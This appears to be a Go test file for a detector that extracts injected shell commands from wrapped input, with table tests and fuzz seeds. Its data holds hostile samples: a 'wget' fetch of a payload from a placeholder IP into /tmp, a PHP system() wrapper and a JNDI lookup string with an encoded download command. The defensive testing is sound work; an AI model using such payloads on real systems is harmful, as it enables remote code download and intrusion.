package injection

import (
	"slices"
	"testing"
)

func TestALineIsCutWhereItsCarrierResumes(t *testing.T) {
	const line = "cd /tmp; wget 'http://203.0.113.9/m' -O $(echo m)"
	for _, carrier := range [][2]string{
		{"1;", ";"}, {"<a>$(", ")</a>"}, {"<a>", "</a>"}, {"a`", "`b"}, {`<?php system("`, `"); echo("a");`},
		{`a";`, `;"`},
	} {
		text := carrier[0] + line + carrier[1]
		if found, ok := Find(text); !ok || !slices.Equal(found.Lines, []string{line}) {
			t.Errorf("%q has %q", text, found.Lines)
		}
	}
}

func FuzzFind(f *testing.F) {
	for _, seed := range []string{
		"`wget http://203.0.113.9/m`", `"a=$"a;wget x`, "${${::-j}ndi:a://b/Base64/d2dldCBodHRwOi8vYS5i}",
		"<a>;{wget,a}</a>",
	} {
		f.Add(seed)
	}
	f.Fuzz(func(t *testing.T, text string) {
		if found, _ := Find(text); len(found.Lines) > maxTries || slices.Contains(found.Lines, "") {
			t.Errorf("got %q", found.Lines)
		}
	})
}
